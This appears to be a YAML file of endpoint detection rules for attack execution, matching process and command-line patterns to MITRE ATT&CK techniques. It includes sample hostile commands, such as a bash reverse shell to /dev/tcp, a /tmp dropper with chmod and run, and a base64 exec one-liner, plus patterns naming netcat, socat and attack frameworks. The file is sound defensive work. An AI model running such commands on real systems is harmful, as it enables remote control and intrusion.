tactic: execution
indicators:
  - name: office_started_shell
    says: was started by an office program or a document reader
    attack: T1204.002
    grade: strong
    blatant: true
    example: {command: cmd /c start x, parent: WINWORD.EXE}
    when:
      - {parent: 'winword|excel|powerpnt|outlook|msaccess|mspub|onenote|visio|eqnedt32|acrord32|acrobat|hh', program: 'cmd|powershell|pwsh|[wc]script|mshta|regsvr32|certutil|bitsadmin|wmic|schtasks|msbuild|curl|calc|installutil|forfiles|bash'}
  - name: server_started_shell
    says: is a shell or a system tool that a web or database server started
    attack: T1505.003
    grade: strong
    example: {command: cmd /c whoami, parent: w3wp.exe}
    when:
      - {parent: 'w3wp|nginx|tomcat\d*|sqlservr|mysqld|mariadbd|umworkerprocess|redis-server', program: 'cmd|powershell|pwsh|(ba|da)?sh|whoami|net1?|certutil|curl|wget|id|nc'}
      # Web applications run converters and mailers through a shell. These commands are those of someone looking around.
      - {parent: 'httpd|apache2|lighttpd|php(-cgi|-fpm)[0-9.]*|postgres|gunicorn|uwsgi.*', program: 'cmd|(ba|da)?sh', line: &looks_around '[;|] (whoami|id|ls|dir|cat|type|pwd|ps|tasklist|uname -a|systeminfo|ipconfig|ifconfig|netstat|net1?|curl|wget|certutil|powershell|nc|ncat|chmod|base64|ssh|scp|sudo|crontab|find|python[0-9.]* -c|perl -e|(ba)?sh -i)($| )'}
      # A worker that was forked before auditing began is known only by its account.
      - {user: '^(www-data|apache|nginx|33|48)$', program: '(ba|da)?sh', line: *looks_around, unless_parent: 'crond?|atd|su(do)?|runuser|systemd|(ba|da|z)?sh|php[0-9.]*'}
      - {parent: 'httpd|apache2|lighttpd|php(-cgi|-fpm)[0-9.]*', program: 'powershell|pwsh|whoami|net1?|certutil|nc|ncat'}
      - parent: 'httpd|apache2|lighttpd|nginx|php(-cgi|-fpm)[0-9.]*|gunicorn|uwsgi.*|next-server.*|puma'
        command: [&one_liner '^(python[0-9.w]*|py|perl[0-9.]*|ruby[0-9.]*|php[0-9.]*|node(js)?|bun|deno) (\S+ )*?(-[a-z]?[cerp]|--eval|eval) ', &fetches 'https?\)?\.(get|request)\(|\bfetch\(|axios|urlopen|urlretrieve|requests\.get|(file_get_contents|copy|fopen|open)\((https?|ftp):|getstore|lwp::|http::tiny|net::http|curl_exec', &saves 'urlretrieve|getstore|writefile|writestream|file_put_contents|copy(_stream)?\(|\.write\(']
        unless_command: &local_address '://(localhost|127\.0\.0\.1|169\.254\.)'
      # These also run packages' install scripts, which download into the package's own folder.
      - {parent: 'node(js)?|bun|deno|ruby[0-9.]*|javaw?', command: [*one_liner, *fetches, *saves, '[(, ]/(tmp|var/tmp|dev/shm)/'], unless_command: *local_address}
  - name: web_script_started_shell
    says: is a shell that a web application started
    attack: T1505.003
    grade: medium
    example: {command: sh -c convert, parent: php-fpm8.2}
    when:
      - {parent: 'httpd|apache2|lighttpd|php(-cgi|-fpm)[0-9.]*|gunicorn|uwsgi.*', program: 'cmd|(ba|da)?sh', command: '^\S+ (\S+ )*[-/]c$'}
  - name: java_started_shell
    says: is a shell that Java started
    attack: T1190
    grade: medium
    example: {command: cmd /c dir, parent: java.exe}
    when:
      - {parent: 'javaw?', program: 'cmd|powershell|pwsh|(ba|da)?sh|whoami|certutil|curl|wget|calc'}
  - name: proxy_started_program
    says: was started by a signed program that attackers use as a proxy
    attack: T1218
    grade: strong
    example: {command: powershell, parent: mshta.exe}
    when:
      - {parent: 'mshta|regsvr32|cmstp|wmic|installutil|regasm|regsvcs|odbcconf|mavinject|pcalua|scriptrunner|msxsl|wuauclt|notepad|calc|certutil|lsass|spoolsv|dllhost|mmc|msdt|ftp|wab|atbroker|wlrmdr|ttdinject|provlaunch', program: 'cmd|powershell|pwsh|[wc]script|mshta|calc|whoami'}
  - name: script_started_shell
    says: is a shell that a script host or rundll32 started
    attack: T1059.005
    grade: medium
    example: {command: powershell, parent: wscript.exe}
    when:
      - {parent: 'wscript|rundll32|forfiles|autoit3|autohotkey\w*', program: 'cmd|powershell|pwsh|mshta|calc|regsvr32|notepad'}
      # Logon scripts and Windows' own diagnostics run cmd from cscript all the time.
      - {parent: cscript, program: 'powershell|pwsh|mshta|calc|regsvr32|notepad'}
  - name: wmi_process_creation
    says: started a process through WMI
    attack: T1047
    grade: strong
    example: wmic process call create notepad
    when:
      - command: '\bwmic\b.*\bcall create|(invoke-(wmi|cim)method|\[wmiclass\]).*win32_process|win32_process.*(-name|-methodname) create'
  - name: started_by_wmi
    says: is a shell or script that WMI started
    attack: T1047
    grade: medium
    example: {command: cmd /c dir, parent: WmiPrvSE.exe}
    when:
      - {parent: 'wmiprvse|scrcons', program: 'cmd|powershell|pwsh|[wc]script|mshta|rundll32|regsvr32|msbuild|notepad|calc'}
  - name: powershell_evaluates_text
    says: ran text as PowerShell code
    attack: T1059.001
    grade: medium
    example: powershell -c "iex $x"
    when:
      - command: ['powershell|pwsh', &evaluates '\biex\b|invoke-expression']
      - {under: 'powershell|pwsh', command: *evaluates}
  - name: powershell_hidden
    says: ran PowerShell in a hidden window
    attack: T1564.003
    grade: medium
    example: powershell -w hidden -c dir
    when:
      - command: '\b(powershell|pwsh)\b.* [-/]w(in?|ind\w*)? (h\w*|1)\b'
  - name: powershell_policy_bypass
    says: bypassed PowerShell's execution policy
    attack: T1059.001
    grade: weak
    example: powershell -ep bypass -f x.ps1
    when:
      - command: '[-/](ep|ex\w*) (bypass|unrestricted)|set-executionpolicy .*(bypass|unrestricted)'
  - name: powershell_downgrade
    says: asked for PowerShell 2, which logs nothing
    attack: T1689
    grade: strong
    example: powershell -version 2 -c dir
    when:
      - command: '\bpowershell -v(er\w*)? 2\b'
  - name: powershell_native_calls
    says: called native APIs or loaded an assembly from PowerShell
    attack: T1620
    grade: strong
    example: powershell [Reflection.Assembly]::Load($bytes)
    when:
      - command: 'reflection\.assembly\]::load\(|virtualalloc|getdelegateforfunctionpointer|writeprocessmemory|createremotethread|ntcreatethread'
  - name: powershell_inline_code
    says: compiled code from its command line
    attack: T1027.004
    grade: medium
    example: powershell Add-Type -TypeDefinition $code
    when:
      - command: 'add-type .*-(typedefinition|memberdefinition)|\bdllimport\b|reflection\.assembly\]::(unsafe)?load(file|from)\('
  - name: powershell_com_launch
    says: started something through a COM object
    attack: T1559.001
    grade: medium
    example: powershell (New-Object -ComObject WScript.Shell).Run("x")
    when:
      - command: '(-com(object)?|createobject\(|activexobject\() ?(wscript\.shell|shell\.application|word\.application|excel\.application|schedule\.service)|gettypefromclsid'
  - name: script_from_writable_folder
    says: ran a script from a temporary or public folder
    attack: T1059
    grade: medium
    example: wscript C:\Users\Public\a.js
    when:
      - command: '\b([wc]script|mshta)\b.*(/(te?mp|public|downloads|desktop|appdata|programdata)/|%(te?mp|appdata|public)%).*\.(js|jse|vbs|vbe|wsf|hta|txt)\b'
      - command: '\b[wc]script\b.* //e:|\b[wc]script\b.*\.(jse|vbe)\b'
  - name: loose_script
    says: ran a Windows script that is not part of an installed program
    attack: T1059.005
    grade: medium
    example: cscript D:\Data\a.vbs
    when:
      - {command: '\b([wc]script|mshta|autoit3\w*|autohotkey\w*)\b.*\.(js|vbs|hta|wsf|wsh|au3|a3x|ahk)\b', unless_command: 'program files|/windows/(system32|syswow64|ccm)|%(systemroot|windir)%|/(netlogon|sysvol)/|\b(slmgr|winrm|ospp)\.vbs'}
  - name: loose_package_installed
    says: silently installed a package from a temporary folder or a share
    attack: T1218.007
    grade: medium
    example: msiexec /qn /i C:\Users\Public\a.msi
    when:
      - {command: ['\bmsiexec\b.* [-/](q[nb]?|quiet)\b', ' [-/](i|package) ?\S'], unless_command: 'program files|/windows/(installer|ccm\w*)/|/package cache/'}
      - command: 'win32_product\b.*\binstall\b|\bwmic product call install|\badd-appxpackage\b.*-allowunsigned'
  - name: loose_module_loaded
    says: loaded a PowerShell script or module from a temporary or download folder
    attack: T1059.001
    grade: medium
    example: powershell Import-Module C:\Users\Public\a.ps1
    when:
      - command: '\b(import-module|ipmo) (-name )?\S*(/(te?mp|public|downloads|desktop)/|env:te?mp)\S*\.(psm?1|dll)\b'
      - {command: '^run \S*(/(te?mp|public|downloads|desktop)/|env:te?mp)\S*\.psm?1$', raw: '[{;] ?\. '}
  - name: shell_reads_hidden_input
    says: fed a shell its commands from a file, the clipboard or the registry
    attack: T1059.003
    grade: medium
    example: cmd /r cmd < C:\Temp\a.txt
    when:
      - command: '\bcmd ?< ?\S|\bpowershell( -\w+)* - ?<|\| ?(cmd|powershell( -\w+)* -)( |$)'
      - raw: '%\w+:~-?\d+,\d+%'
  - name: shell_script_from_temp
    says: ran a shell script from a temporary folder
    attack: T1059
    grade: weak
    example: bash /tmp/a.sh
    when:
      - command: '\b(powershell|cmd|(ba|da)?sh|python[0-9.]*|perl)\b.*/(te?mp|public|shm|downloads)/\S*\.(ps1|bat|cmd|sh|py|pl)\b'
      - command: '^(run|import-module|ipmo|source|\.) .*/(te?mp|public|shm|downloads)/\S*\.(ps1|bat|cmd|sh|py|pl)\b'
  - name: runs_from_writable_folder
    says: runs from a folder that any user can write to
    attack: T1204.002
    grade: weak
    example: {command: a, image: 'C:\Users\ann\Downloads\a.exe'}
    when:
      - image: '^[^/].*/((te?mp|downloads|desktop|documents)/|(appdata/(roaming|local)|programdata)/[^/]+$)'
  # Apart from the above, because builds and tests on Unix do this all day.
  - name: runs_from_unix_temp
    says: runs from a temporary or download folder
    attack: T1204.002
    grade: weak
    example: {command: a, image: /tmp/a}
    when:
      - image: '^(/.*)?/(tmp|downloads)/'
  # What comes over HTTPS and is made executable shows `install_script_piped`, and one act must not count twice.
  - name: made_executable_and_run
    says: made a file executable and ran it in a temporary folder
    attack: T1204.002
    grade: medium
    example: sh -c "cd /tmp; chmod +x install.sh; ./install.sh"
    when:
      - {line: &then_run '; chmod (-\w+ )?([ugoa]*\+[rw]*x|[0-7]?[1357][0-7][0-7]) .*; run ', starts: '^/(tmp|var/tmp|dev/shm|(var/)?run|dev)/', unless_line: 'https://'}
  # An installer comes over HTTPS, says what it is, lies in a folder of its own or has a script's ending.
  - name: dropped_program_run
    says: made a file executable and ran it in a temporary folder or under a disguise, as bots do
    attack: T1204.002
    grade: strong
    example: sh -c "cd /tmp; chmod +x kq3; ./kq3"
    when:
      - {line: *then_run, starts: '^/(tmp|var/tmp|dev/shm|(var/)?run|dev)/[^/]+$', unless_starts: '\.(sh|run|bin|py|appimage|bundle)$|install|setup|test|[$]', unless_line: 'https://'}
      - {line: *then_run, starts: '^/(tmp|var/tmp|dev/shm|(var/)?run|dev)/(.*/)?\.\w', unless_starts: '/\.(venv|local|cache|bin|build)/|[$]'}
      - {line: '; chmod (-\w+ )?(0?777|[ugoa]*\+rwx) .*; (run|(ba)?sh) ', command: '^(cd|run|chmod \S+) /(tmp|var/tmp|dev/shm|var/run)(/[^/ ]*)?( |$)', unless_line: 'https://|install|setup'}
      - line: '; chmod \S+ (\S*/)?\.\w[^;]*; (nohup|setsid) ; run (\S*/)?\.\w'
      - {line: '; chmod 0?777 (\./)?(\w+|\*) ; (nohup ; )?run \./\w+ ;', unless_line: 'configure|install|setup|build|gradlew|mvnw'}
      - line: '; chmod [^;]*; (nohup ; )?run \./(\S*/)?(sshd|xinetd|crond?|systemd|kworker\w*|kswapd\d|rsyslogd) ;'
  - name: made_executable_and_detached
    says: made a file executable and at once left it running, or ran and deleted it
    attack: T1059.004
    grade: medium
    example: sh -c "chmod +x a; ./a; rm a"
    when:
      - {line: '; chmod (\S*\+x|0?7[0-7][0-7]) [^;]*; ([^;]*; )?((nohup|setsid) ; run |(run [^;]*; [^;]*|(ba)?sh [^-][^;]*); ([^;]*; )?rm )', unless_line: 'https://'}
  - name: writable_folder_sought
    says: tried one folder after another for a place to write, as bots do
    attack: T1059.004
    grade: strong
    example: sh -c "cd /tmp || cd /var/run || cd /mnt"
    when:
      - {line: '(; cd /(tmp|var/tmp|var/run|run|dev/shm|dev|mnt|root|var)/?( 2?> \S+)? ){3}|; cd /(tmp|var/run|dev/shm)/? ; cd /(var/run|dev/shm|mnt)/? ;', raw: '\|\|'}
      - line: '(; (echo[^;]*)?> /\S*\.\w+ ; cd /\S* ){2}'
  - name: applet_as_marker
    says: asked BusyBox for a tool that does not exist, as bots do to find the end of an answer
    attack: T1059.004
    grade: strong
    example: sh -c "/bin/busybox QWERT"
    when:
      - {raw: '\bbusybox [A-Z][A-Za-z0-9]{3,11}\s*($|[;&|"])', command: '^busybox$', unless_raw: '(?i)\b(install|run|from|pull|image) .*busybox'}
  - name: program_typed_out
    says: wrote a program into a file byte by byte, or from its own input
    tactic: command_and_control
    attack: T1105
    grade: strong
    example: sh -c "echo -ne '\x7f\x45\x4c\x46' > a"
    when:
      - {raw: '(?i)\\(x7f|177)(\\+x45\\+x4c\\+x46|ELF)', command: '^(echo|printf) .*> '}
      - {line: '; (cat|dd( bs=\S+| count=\S+)*) (> |of=)(/(tmp|var/tmp|dev/shm)/)?\.?\w+ ; chmod (\S*\+x|0?7\d\d) [^;]*; (nohup ; )?run ', unless_raw: '<<'}
      - command: '^dd bs=1 count=\d{4,} > /(tmp|var/tmp|dev/shm)/'
      - line: '; (cp /bin/(echo|busybox|sh|ls)|cat /bin/(echo|busybox|sh|ls) >) \S+ ; (busybox ; )?> \S+ ;'
  - name: left_running
    says: left a command running after its session ends
    attack: T1059.004
    grade: weak
    example: sh -c "nohup ./a &"
    when:
      - {under: 'nohup|setsid', command: '^run '}
      - command: '^(screen -\w*d\w*m|tmux new(-session)? .*-d\b|disown\b)'
  - name: runs_from_odd_folder
    says: runs from a folder where programs do not belong
    attack: T1036.005
    grade: strong
    example: {command: a, image: 'C:\Users\Public\a.exe'}
    when:
      - image: '^.:/(users/(public|default)|perflogs|\$recycle\.bin|windows/(tasks|fonts|debug|help|tracing|addins|media|cursors|system32/(tasks|spool/drivers/color)))/|^/(dev/shm|run/shm|memfd:|(var/)?tmp/\.[^m]|dev/mqueue|run/lock)|^//[^/]+/(admin|c)\$/|^.:/windows /'
  - name: runs_from_share
    says: runs from a network share
    attack: T1570
    grade: medium
    example: {command: a, image: '\\files\drop\a.exe'}
    when:
      - {image: '^//[^?.]|^/device/mup/', unless_image: '/(netlogon|sysvol)/'}
  - name: reverse_shell
    says: opened a reverse or bind shell
    attack: T1059.004
    grade: strong
    blatant: true
    example: bash -i >& /dev/tcp/192.0.2.1/4444 0>&1
    when:
      # A health check reads from a socket too. A shell runs what it reads.
      - {command: '/dev/(tcp|udp)/.*(0>&1|<&)', unless_command: '^(cat|head|grep|read|echo|printf|exec|true|:) [^|]*/dev/tcp/(localhost|127\.0\.0\.1|::1)/'}
      - command: '\b(ba|da|z|k)?sh( -\w+)* [0-2&]?[<>]+&? ?/dev/(tcp|udp)/|sh -i\b.*/dev/(tcp|udp)|\b(nc(64)?|ncat|netcat)\b.* (-[a-z]*[ec]|--exec|--sh-exec) \S*(sh|cmd|powershell)\b|\bsocat\b.*\b(exec|system):|pty\.spawn|\bpowercat\b|/inet/(tcp|udp)/\d|\bztcp\b'
      - line: 'mkfifo.*\b(nc|openssl|telnet)\b|exec \d+<> ?/dev/(tcp|udp)/.*(\bread\b.*[;|] (eval\b|\$[(]?\{?\w|(ba|da|z)?sh\b)|\b(ba|da|z)?sh( -i)? [<0]|<&\d+ \| (ba|da|z)?sh\b)'
      - line: 'mknod \S+ p\b.*\b(nc|telnet)\b|\btelnet [^;|]*\| (ba)?sh \| telnet '
      - command: ['^(node|ruby|lua|php|julia|jrunscript)[0-9.]* ', '\bnet\)?\.(socket|connect|createconnection|createserver)|tcp(socket|server)\.|fsockopen', '(spawn|exec|popen|system|passthru) ?[(]?(/bin/(ba)?sh|(ba)?sh|cmd)\b']
      - command: '^(nc|ncat|netcat|openssl s_client) [^|]*\| (ba|da|z)?sh\b[^|]*\| (nc|ncat|netcat|openssl) |\bsh -i 2>&1 \| (nc|ncat|openssl|telnet) '
      - command: ['socket|fsockopen', 'dup2|\b(ba)?sh -i|subprocess\.call|open ?\(stdin|proc_open|io\.popen']
      - line: ['sockets\.tcp(client|listener)', 'getstream']
      - {parent: 'nc|ncat|netcat|socat', program: '(ba|da|z)?sh', line: '^\S+( -[il]+)*$'}
  - name: shell_handed_out
    says: is an interactive shell that a script, an editor or a pager started
    attack: T1059.004
    grade: medium
    example: {command: /bin/sh -i, parent: python3}
    when:
      - {program: '(ba|da|z)?sh', line: '^\S+ -i$', parent: '(ba|da|z)?sh|python[0-9.]*|perl|ruby|php[0-9.]*|lua[0-9.]*'}
      - {program: '(ba|da|z)?sh', line: '^\S+$', user: '^root$', parent: 'vim?|less|more|man|[gm]?awk|find|tar|zip|nmap|gdb|ed|python[0-9.]*|perl'}
  - name: shell_fed_by_pipe
    says: is a shell with no script, as at the end of a pipe
    attack: T1059.004
    grade: weak
    example: {command: sh, parent: bash}
    when:
      - {program: '(ba|da)?sh', line: '^\S+( -s\b.*| -)?$', parent: '(ba|da|z)?sh', raw: '.'}
  - name: hidden_program
    says: is a program with a hidden name
    attack: T1564.001
    grade: medium
    example: {command: a, image: /home/ann/.a}
    when:
      - {image: '^/.*/\.\w[^/]*$', unless_image: '^/nix/'}
  - name: interpreter_one_liner
    says: ran decoded or downloaded code in an interpreter
    attack: T1059.006
    grade: strong
    example: python3 -c "exec(base64.b64decode('cHJpbnQoMSk='))"
    when:
      - command: ['\b(python[0-9.]*|perl|ruby|php|node) .*-[cer] ', '\b(exec|eval) ?\(', 'b64decode|base64|urlopen|requests\.get|decompress|fromhex']
      - command: [*one_liner, *fetches, 'child_process|\b(exec(sync|file)?|spawn(sync)?|eval|system|popen|passthru|shell_exec|chmod(sync)?|startfile|runin\w+context|new function) ?\(|subprocess\.|mode: ?0o?7']
        unless_command: *local_address
      - command: ['^(node(js)?|bun) (\S+ )*?(-[ep]|--eval) ', '\b(eval|function|exec(sync)?) ?\((atob|buffer\.from)\(']
      - command: '^(python[0-9.]*|perl|php) .*\b(exec|eval) ?[(]? ?(marshal\.loads|gzinflate|str_rot13|unpack ?[(]?u|pack ?[(]?h\*)'
  - name: interpreter_download
    says: downloaded a file with a line of an interpreter's code
    tactic: command_and_control
    attack: T1105
    grade: medium
    example: python3 -c "import urllib.request as r; r.urlretrieve('http://example.test/a', 'a')"
    when:
      - {command: [*one_liner, *fetches, *saves], unless_command: *local_address}
  - name: shell_through_other_program
    says: had a program that is no shell open one
    tactic: privilege_escalation
    attack: T1059.004
    grade: medium
    example: perl -e 'exec "/bin/sh"'
    when:
      - command: '(^|[^-\w])(system|exec\w*|spawn|popen|passthru|run|callcommand|esyscmd|write18|shell)[ ({=]+/bin/(ba|da)?sh( -[ip])?( ?[,)};]| [012][<>]&|$)'
        unless_command: '^(run|exec|docker|podman|kubectl|lxc|incus|nerdctl|useradd|usermod|adduser|chsh|su|runuser|export|env|make|shell=\S*)( |$)|--shell[ =]'
      - command: '\b(ba)?sh (-\w )?(0<&[12] [12][<>]&|1>&0 2>&0|<\$?[(]?/?(dev/)?tty\)? >)|--checkpoint-action=exec|(^| |:)!/bin/(ba)?sh\b'
      - command: '^script (-\w+ )*(/dev/null -\w*c (/bin/)?(ba)?sh|-\w*c (/bin/)?(ba)?sh /dev/null)$'
  - name: library_loaded_by_tool
    says: had an ordinary tool load a library from a temporary folder
    attack: T1129
    grade: medium
    example: openssl req -engine /tmp/a.so
    when:
      - command: '(enable -f|-engine|loadlibrary\(|cdll\(|dlopen\(|ssh-keygen -d|pkcs11provider=|--plugin[= ]) ?/(tmp|var/tmp|dev/shm)/\S*\.so\b'
  - name: run_in_container
    says: ran a command inside a container or a guest machine
    attack: T1609
    grade: weak
    example: kubectl exec web -- ls
    when:
      - command: '^(kubectl|oc|docker|podman|crictl|nerdctl) (\S+ ){0,4}?(exec|debug|attach)\b|^invoke-vmscript|^govc guest\.(run|start)'
  - name: run_through_cloud
    says: had a cloud service run a command on its machines
    attack: T1651
    grade: weak
    example: aws ssm send-command --document-name AWS-RunShellScript
    when:
      - command: '^(aws .*ssm (send-command|start-session)|az vm(ss)? run-command (invoke|create)|invoke-az(rm)?vmruncommand)'
  - name: portable_runtime_in_profile
    says: is an interpreter in a user's or a public folder that runs a line of code or a file of another type
    attack: T1059
    grade: medium
    example: {command: node -e x, image: 'C:\Users\ann\AppData\Roaming\a\node.exe'}
    when:
      - {image: '^.:/(users/[^/]+/appdata/(roaming|local/temp)|programdata|users/public)/', program: 'node|php|pythonw?|javaw?|autoit3|deno', command: '^\S+ (-e |.*\.(log|txt|cfg|dat|tmp|jpe?g|png|ico|a3x)( \d+)?$)', unless_image: '/(nvm|fnm|\w*conda\d?|chocolatey|uv)/'}
  - name: script_under_other_ending
    says: ran a file that is named as a picture or a document as a script
    attack: T1059
    grade: strong
    example: cscript //e:jscript a.jpg
    when:
      - command: '^((ba)?sh|perl|python[0-9.]*|php|node|[wc]script( //?\S+)*) [^- ]\S*\.(jpe?g|png|gif|bmp|ico|pdf|mp[34]|docx?)( |$)'
      - command: '^(iex|invoke-expression) \(*(gc|cat|type|get-content) \S*\.(jpe?g|png|gif|ico|pdf|log|dat|tmp)\b|^(gc|cat|type|get-content) \S*\.(jpe?g|png|gif|ico|pdf) \| (iex|invoke-expression|cmd|(ba)?sh)$'
  - name: loose_program_started
    says: had a shell start a program or a script that lies directly in a shared folder
    attack: T1059.003
    grade: medium
    example: cmd /c C:\ProgramData\a.bat
    when:
      - command: '^(run|start-process|saps|start|powershell .*-f(ile)?) (-filepath )?(.:/(programdata|users/public(/\w+)?|perflogs|windows/(tasks|debug|help))|%(programdata|public|allusersprofile)%|\$env:(programdata|public))/[^/ ]+( |$)'
  - name: script_from_odd_folder
    says: ran a script from a folder where scripts do not belong, or hid one that lies among a user's data
    attack: T1059
    grade: strong
    example: wscript //b C:\ProgramData\a.vbs
    when:
      - command: '^([wc]script( //?\S+)*|powershell .*-f(ile)?|run) (.:/(users/public|perflogs|\$recycle\.bin|windows/(tasks|debug|help|fonts))|%public%|\$env:public)/(\w+/)?[^/]+\.(vb[se]|jse?|wsf|ps1|bat|cmd)\b'
        unless_command: '/public/(desktop|documents)/'
      - command: '^[wc]script( //?\S+)* (.:/programdata|%(programdata|appdata)%|.:/users/[^/]+/appdata/(roaming|local))/[^/ ]+\.(vb[se]|jse?|wsf)\b'
      - command: ['^powershell .*-w(in?|ind\w*)? (h\w*|1)\b', ' -f(ile)? (.:/programdata|%(programdata|appdata)%|.:/users/[^/]+/appdata/(roaming|local))/[^/ ]+\.ps1']
  - name: keys_sent
    says: typed keys into another program from a script
    attack: T1674
    grade: weak
    example: xdotool type a
    when:
      - command: '\.sendkeys\(|sendkeys\]::send|^[xy]dotool (type|key)\b'
  - name: attack_framework
    says: named a known attack tool or one of its commands
    attack: T1588.002
    grade: strong
    blatant: true
    example: powershell Invoke-Shellcode
    when:
      - command: 'meterpreter|msfvenom|cobalt ?strike|powersploit|powerup\b|powerview|nishang|poshc2|winpwn|(win|lin)peas|\blinenum\.sh|linux-exploit-suggester|privesccheck|\bpspy|seatbelt|sharp(hound|up|view|dump|chrome|dpapi|wmi|sc|roast|ersist|shares|rdp|web|locker|gpo\w*|zerologon)\b|bloodhound|crackmapexec|netexec|impacket|evil-winrm|\b(juicy|rotten|sweet|rogue|god|bad|efs)potato|printspoofer|petitpotam|snaffler|\bkoadic\b|\buacme\b|\bakagi'
      - command: '\binvoke-(shellcode|dllinjection|reflectivepeinjection|psinject|obfuscation|allchecks|(wmi|smb|ps)exec|thehash|tokenmanipulation|userhunter|sharefinder|portscan|privesc\w*|\w*bypass\w*|maldoc|phant0m|empire|powershelltcp|eventvwr|ninjacopy|kerberoast|inveigh\w*)\b'
      - command: '\b(brute ?ratel|sliver-(client|server)|badger_x64|pupysh|ysoserial|(sharp|dead|sigma|local|coerced)potato|krbrelay(up)?|sharp(move|exec|nopsexec|task|stay|efspotato)|ladon\w* (\S+ )?(ms17010|onlinepc|portscan)|zzz_exploit|smbtouch|nopac|sam-the-admin|regeorg\w*|neoreg|weevely|traitor -[ap])\b'
      - command: '\b(write-(hijackdll|servicebinary|useraddmsi)|invoke-(serviceabuse|dcom|sharp\w+|nightmare|ms1\d-?\d+|smbclient|smbautobrute|wscriptelevate)|install-(servicebinary|ssp)|add-(persistence|scrnsavebackdoor)|new-(elevated|user)persistenceoption)\b'
  - name: attack_framework_pipe
    says: opened a named pipe that attack tools use
    attack: T1559
    grade: strong
    blatant: true
    example: {pipe: '\msagent_4f'}
    when:
      - pipe: '^/(msagent_|msse-\d+-server|postex_|status_[0-9a-f]+$|gruntsvc|paexec|remcom_|csexecsvc|lsadump|cachedump|wceservicepipe)|/pipe/(spoolss|srvsvc)$'
  - name: hosts_powershell_engine
    says: loaded the PowerShell engine without being PowerShell
    attack: T1059.001
    grade: medium
    example: {module: 'C:\Windows\assembly\System.Management.Automation.ni.dll'}
    when:
      - {module: '/system\.management\.automation(\.ni)?\.dll$', unless_program: 'powershell(_ise)?|pwsh|wsmprovhost|sdiagnhost|mscorsvw|ngen\w*|servermanager|dsac|mmc|w3wp|wmiprvse|runscripthelper|sqlps', unless_image: '^.:/(program files|windowsazure|packages)'}
  - name: unexpected_dotnet
    says: loaded .NET or PowerShell into a program that should not need it
    attack: T1620
    grade: strong
    example: {module: 'C:\Windows\Microsoft.NET\clr.dll', image: notepad.exe}
    when:
      - {module: '/system\.management\.automation(\.ni)?\.dll$', image: '/(downloads|desktop|public)/[^/]+$', unless_program: pwsh}
      - {module: '/(clr|clrjit)\.dll$', program: 'notepad|wuauclt|[wc]script|mshta|regsvr32|wmic|cmstp|msxsl|werfault|spoolsv|lsass|calc|scrcons|gpupdate'}
  - name: script_engine_in_proxy
    says: loaded a script engine into a signed proxy program
    attack: T1218
    grade: strong
    example: {module: 'C:\Windows\System32\scrobj.dll', image: regsvr32.exe}
    when:
      - {module: '/(scrobj|jscript9?|vbscript)\.dll$', program: 'regsvr32|wmic|cmstp|msxsl|scrcons'}
